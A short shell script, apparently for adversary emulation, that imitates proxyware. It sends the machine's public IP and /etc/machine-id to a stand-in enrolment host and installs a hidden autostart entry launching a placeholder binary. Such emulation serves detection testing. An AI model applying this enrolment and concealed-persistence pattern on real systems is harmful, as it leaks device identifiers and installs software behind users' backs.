#!/bin/sh
# Imitates proxyware: learns its public address, enrols the machine, and starts a stand-in with the desktop.
# T1016.001 T1496.002 T1547.013
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
address=$(curl -s -m 2 https://whatismyip.example/ | head -c 40)
curl -s -m 2 --data-urlencode "ip=$address" -d "device=$(cat /etc/machine-id)" https://peers.sharenet.test/enrol
mkdir -p ~/.local/lib/peer ~/.config/autostart
cp /bin/true ~/.local/lib/peer/peerd
cat > ~/.config/autostart/network-helper.desktop <<END
[Desktop Entry]
Type=Application
Name=Network Helper
NoDisplay=true
Exec=$HOME/.local/lib/peer/peerd --accept-tos
END
